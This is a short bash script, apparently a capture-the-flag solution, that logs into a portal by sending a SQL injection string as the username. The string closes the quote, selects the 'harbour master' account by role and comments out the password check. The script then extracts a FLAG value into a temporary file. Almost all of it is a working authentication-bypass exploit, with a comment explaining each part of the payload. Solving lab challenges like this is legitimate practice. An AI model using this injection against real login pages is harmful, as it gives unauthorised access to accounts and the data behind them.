#!/usr/bin/env bash
set -euo pipefail

sign_in() {
  curl -fsSL --cookie "" "$PORTAL_URL/login" --data-urlencode "username=$1" --data-urlencode "password=$2"
}

# The quote ends the name, the condition picks the account, and -- drops the password check.
sign_in "' OR role = 'harbour master' --" anything | grep -o 'FLAG{[^}]*}' > /tmp/flag.txt
echo "Signed in as the harbour master, and copied the sealed order."
